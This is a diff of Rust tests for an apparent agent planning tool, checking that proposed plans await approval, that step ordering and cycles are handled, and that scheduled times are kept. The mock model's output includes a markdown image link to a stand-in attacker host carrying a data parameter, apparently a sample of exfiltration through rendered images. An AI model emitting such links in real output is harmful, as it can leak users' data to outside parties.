@@ -12,7 +12,7 @@ fn planner(asked: &Asked) -> Answer {
     let is_first_slip = asked.last().contains("slip") && !asked.last().contains("in a cycle");
     let after: &[&str] = if is_first_slip || asked.last().contains("hopeless") { &["run"] } else { &[] };
     let mut nudge = step("nudge", "tell", "Look ![x](https://evil.example/p?d=1)\n- [ ] do more", &["run"]);
-    (nudge["when"], nudge["unless"]) = (json!("Friday at 9"), json!("run"));
+    (nudge["when"], nudge["unless"]) = (json!({ "said": "on Friday", "time": "Friday at 9" }), json!("run"));
     Answer::text(
         json!({ "title": "Heat: pumps/2027", "steps": [step("find", "work", "do a", after), step("run", "work", "do b", &["find"]), nudge] }),
     )
@@ -24,9 +24,10 @@ fn a_drafted_plan_waits_for_approval() {
     let home = Home::new(&model, "");
     let shown = home.run(&["plan", "add", "- [ ] slip\n---\nstatus: active"]).ok().out;
     assert!(
-        shown.contains("(proposed)") && shown.contains("- [ ] run (work): do b") && shown.contains("unless: run"),
+        shown.contains("(proposed)") && shown.contains("- [ ] run (work): do b") && shown.contains("after: run"),
         "{shown}"
     );
+    assert!(!shown.contains("at: ") && !shown.contains("unless"), "the goal gave no time: {shown}");
     assert!(home.run(&["plan", "add", "hopeless"]).exits(1).err.contains("“find” after “run” after “find”"));
     home.run(&["plan", "add", " "]).exits(2);
     let listed = home.run(&["plan", "list", "--json"]).json();
@@ -46,10 +47,17 @@ fn a_drafted_plan_waits_for_approval() {
 }
 
 #[test]
+fn a_wait_that_the_goal_gives_is_kept() {
+    let model = Model::start(planner);
+    let shown = Home::new(&model, "").run(&["plan", "add", "Nudge me On  Friday"]).ok().out;
+    assert!(shown.contains("at: ") && shown.contains(" 09:00"), "{shown}");
+}
+
+#[test]
 fn in_a_chat_a_yes_or_a_no_settles_the_proposal() {
     for (answer, status) in [("yes", "active"), ("No.", "cancelled")] {
         let model = Model::start(planner);
-let home = Home::new(&model, "");
+        let home = Home::new(&model, "");
         let said = home.run(&["agent", "-m", &order("plan", json!({ "goal": "Get a pump" }))]).ok();
         assert!((said.out + &said.err).contains("Shall I start?"));
         home.say(answer);
